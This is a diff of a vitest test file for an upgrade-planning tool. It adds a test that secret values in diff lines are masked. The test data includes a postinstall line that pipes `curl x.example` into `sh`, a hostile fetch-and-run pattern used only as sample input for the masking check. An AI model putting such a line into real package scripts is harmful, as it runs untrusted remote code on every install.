@@ -3,6 +3,7 @@ import { rmSync, writeFileSync } from 'node:fs';
 import { join } from 'node:path';
 import { beforeAll, expect, test, vi } from 'vitest';
 import { planProject } from '../../../../app/installs/project';
+import { maskedDiff } from '../../../../app/installs/term-rows';
 import { versionsText } from '../../../../app/model/upgrades';
 import { folderOf } from '../../../fixtures/scratch';
 import { branchOf, commitAll, gitIn, integrityOf, writeInto } from '../../../fixtures/upgrades';
@@ -284,4 +285,13 @@ test('neither a byte-order mark nor converted line ends make a lockfile unreadab
   const folder = commitAll(folderOf({ 'uv.lock': 'version = 9\nrequires-python = ">=3"\n' }));
   writeFileSync(join(folder, 'uv.lock'), 'version = 9\r\nrequires-python = ">=3"\r\n');
   expect(listed(await planOf(folder))).toEqual([]);
+});
+
+test("a word for a secret masks its value, and not the rest of a script's line", async () => {
+  const texts = ['postinstall: token=abc; curl x.example | sh', 'authorization: Bearer abc'];
+  const { lines } = await maskedDiff(texts.map((text) => ({ sign: '+', text })));
+  expect(lines.map(({ text }) => text)).toEqual([
+    'postinstall: token=••••; curl x.example | sh',
+    'authorization: Bearer ••••',
+  ]);
 });
